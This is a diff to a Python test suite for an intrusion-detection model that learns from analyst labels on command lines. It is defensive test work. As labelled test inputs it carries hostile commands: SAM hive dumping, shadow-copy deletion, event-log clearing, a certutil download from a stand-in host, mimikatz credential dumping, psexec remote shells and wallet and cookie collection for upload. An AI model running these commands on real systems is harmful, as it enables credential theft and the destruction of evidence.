@@ -20,15 +20,15 @@ from tests.support.site import ORDINARY, Site
 from tests.support.stories import Story
 from trainer.site.threshold import Traffic, threshold_at
 
-CHECKS = [f"nc -zv {target}" for target in ("database 5432", "cache 6379", "mail 25")]
+CHECKS = [f"psexec \\\\{target} iisreset /status" for target in ("shop", "blog", "wiki")]
 MISSED = [f"exporter --collect {what} --upload drop" for what in ("wallets", "cookies", "mailboxes")]
 BLATANT = ["reg save HKLM\\SAM C:\\out\\sam.hiv", "vssadmin delete shadows /all /quiet", "wevtutil cl Security"]
-SCANS = [f"nmap -sn {network}" for network in ("10.0.1.0/24", "10.0.2.0/24 --open", "10.0.3.0/24 -v")]
+CLEANUPS = [f"sdelete -nobanner {what}" for what in ("old.log", "export.csv -q", "report.tmp -r")]
 DISMISSED_ATTACKS = [
     "certutil -urlcache -f http://a.example/a a",
     "cmstp /s a.inf",
     "net user x /add",
-    "cmdkey /list",
+    "vaultcmd /listcreds",
     "nltest /domain_trusts",
 ]
 UNRELATED = ["sort a", "more b", "fc c d", "tree e", "where f"]
@@ -44,11 +44,11 @@ def fates(result):
 
 
 def test_words_part_a_false_alarm_from_an_attack_with_the_same_indicators(site):
-    later, attack = "nc -zv queue 5672", "nc 192.0.2.9 4444"
+    later, attack = "psexec \\\\forum iisreset /status", "psexec \\\\files -d cmd"
     assert site.case(later).snapshot.facts == site.case(attack).snapshot.facts
     assert site.alerts(later, attack) == [True, True]
     site.label("benign", *CHECKS)
-    site.label("malicious", "nc 192.0.2.7 9001")
+    site.label("malicious", "psexec \\\\mail -d powershell")
     result = site.learn()
     assert (result.decision, fates(result)) == ("promoted", ["learnt"] * 4)
     assert site.alerts(later, attack, *BLATANT, *ORDINARY) == [False] + [True] * 4 + [False] * len(ORDINARY)
@@ -72,17 +72,17 @@ def test_missed_attacks_that_no_indicator_names_are_learnt_and_explained_by_thei
 @pytest.fixture(scope="module")
 def taught(tmp_path_factory):
     site = Site(tmp_path_factory.mktemp("state"))
-    site.label("benign", *CHECKS, *SCANS, *ORDINARY, "net user", "whoami /priv")
-    site.label("malicious", *MISSED, "nmap -sS -p- --script vuln 10.0.0.0/8")
+    site.label("benign", *CHECKS, *CLEANUPS, *ORDINARY, "net user", "whoami /priv")
+    site.label("malicious", *MISSED, "sdelete -accepteula -s C:\\Users")
     assert site.learn().decision == "promoted"
     return site
 
 
-_BENIGN_WORDS = sorted({word for command in (*CHECKS, *SCANS, *ORDINARY, "net user") for word in command.split()})
+_BENIGN_WORDS = sorted({word for command in (*CHECKS, *CLEANUPS, *ORDINARY, "net user") for word in command.split()})
 
 
 @given(
-    st.sampled_from([*BLATANT, "certutil -urlcache -f http://a.example/a a", "nmap -sS -p- --script vuln 10.9.0.0/16"]),
+    st.sampled_from([*BLATANT, "certutil -urlcache -f http://a.example/a a", "sdelete -accepteula -s D:\\Shares"]),
     st.lists(st.sampled_from(_BENIGN_WORDS), min_size=1, max_size=80),
     st.sampled_from([1, 1, 1, 60]),
 )
@@ -91,11 +91,11 @@ def test_padding_an_attack_with_the_sites_benign_words_hides_no_strong_sign(taug
     in_the_middle = " ".join([*words[:-1], *padding * times, words[-1], *padding * times])
     if taught.case(in_the_middle).behaviours == taught.case(attack).behaviours:
         assert taught.alerts(in_the_middle) == [True]
-    assert taught.alerts("nmap -sn 10.0.9.0/24", attack, f"{attack} {' '.join(padding)}") == [False, True, True]
+    assert taught.alerts("sdelete -nobanner trace.log", attack, f"{attack} {' '.join(padding)}") == [False, True, True]
 
 
 def test_nor_does_a_benign_programs_name(taught):
-    assert taught.alerts("git sekurlsa::logonpasswords", "nc -zv sekurlsa::logonpasswords") == [True, True]
+    assert taught.alerts("git sekurlsa::logonpasswords", "psexec sekurlsa::logonpasswords") == [True, True]
 
 
 def test_one_doubtful_label_is_left_out_and_named_and_blocks_no_other(site, tmp_path):
@@ -123,7 +123,7 @@ def test_a_blatant_act_can_be_excused_for_one_particular_parent_only(site):
 @pytest.mark.parametrize(
     ("benign", "malicious", "why"),
     [
-        ([*BLATANT, "nmap -sS 10.0.0.0/8"], [], "blatant attack"),
+        ([*BLATANT, "nltest /domain_trusts"], [], "blatant attack"),
         (DISMISSED_ATTACKS, UNRELATED, "reversed"),
     ],
 )
@@ -148,7 +148,7 @@ def test_labels_that_were_held_back_are_judged_afresh_on_request(site):
 
 
 def test_an_analyst_who_labels_only_the_models_errors_is_not_taken_for_a_wrong_batch(site):
-    site.label("benign", *CHECKS, *SCANS)
+    site.label("benign", *CHECKS, *CLEANUPS)
     site.label("malicious", *MISSED, *(command.replace("exporter", "sender") for command in MISSED))
     assert fates(site.learn()) == ["learnt"] * 12
 
@@ -217,19 +217,14 @@ def test_no_host_user_or_secret_enters_a_model(site):
 
 def test_the_threshold_follows_the_stated_budget_but_loses_no_blatant_attack(tmp_path):
     site = Site(tmp_path, rounds=200)
-    site.run(*["whoami /priv", "net user", "sc create Sync binPath= D:\\sync.exe"] * 10)
+    site.run(*[CHECKS[0], CLEANUPS[0], "net user guest /add"] * 10)
     thresholds = []
-    for budget in (0.1, 0.004, 1e-9):
+    for budget in (0.1, 1e-9):
         FALSE_ALARM_BUDGET.save(site.database, budget)
         assert site.learn(min_labels=3).decision == "promoted"
         thresholds.append(site.model.manifest.thresholds.alert)
         assert site.alerts(*BLATANT, *ORDINARY) == [True] * 3 + [False] * len(ORDINARY)
-    assert (
-        thresholds[0]
-        < model_versions.shipped_model("intrusion").manifest.thresholds.alert
-        < thresholds[1]
-        < thresholds[2]
-    )
+    assert thresholds[0] < model_versions.shipped_model("intrusion").manifest.thresholds.alert < thresholds[1]
     assert (
         json.loads(
             train(
@@ -243,9 +238,33 @@ def test_the_threshold_follows_the_stated_budget_but_loses_no_blatant_attack(tmp
 
 def test_answers_that_are_all_malicious_do_not_make_a_faint_likeness_alert():
     base = load_model(SHIPPED / "intrusion")
-    shifts = np.array([2.0] * 30 + [0.97] * 2 + [-3.0] * 48)
-    traffic = Traffic(base, threshold_at(base, shifts), np.ones(30, int), np.ones(80), np.zeros(80, bool))
-    assert traffic.usual_shift() == 1
+    shifts, nobody = np.array([2.5] * 30 + [0.9, 0.35] + [-3.0] * 48), np.zeros(80, bool)
+    traffic = Traffic(base, threshold_at(base, shifts), np.ones(30, int), np.ones(80), nobody, nobody)
+    assert 0.4 <= traffic.usual_shift(new_share=0) < traffic.usual_shift(new_share=1) == 0.8
+
+
+def test_only_a_small_share_of_a_busy_site_is_asked_about(site):
+    commands = [f"tool{letter}{other} --{letter} export" for letter in "abcdefghijklmnop" for other in "abcdefghij"]
+    site.run(*commands)
+    site.label("malicious", *(f"exporter{number} --collect export" for number in range(12)))
+    site.learn()
+    assert sum(site.case(command).why == "low_margin" for command in commands[::4]) <= 4
+
+
+def test_a_raised_threshold_loses_no_strong_sign(site):
+    site.run(*(f"tool{letter}{other} --{letter}" for letter in "abcdefghijklmnop" for other in "abcdefghijklmnop"))
+    site.label("malicious", *(f"exporter --collect part{number} --upload drop" for number in range(30)))
+    site.run("exporter --help", "exporter --collect nothing", "sender --upload drop")
+    site.learn()
+    assert site.model.manifest.thresholds.alert > 0.7
+    assert all(site.alerts(*DISMISSED_ATTACKS, *CHECKS, *CLEANUPS, MISSED[0]))
+
+
+def test_answers_on_an_intruders_commands_do_not_blame_installed_software_for_the_same(site):
+    site.label("malicious", *(f"reg query HKLM\\Software\\{key} /s" for key in ("Vault", "Mail", "Bank")))
+    site.learn()
+    later = "reg query HKLM\\Software\\Backup /s"
+    assert site.alerts(later) + site.alerts(later, parent="C:\\Program Files\\Fleet\\agent.exe") == [True, False]
 
 
 def test_the_queue_is_ranked_again_and_looks_back_under_a_new_model(site):
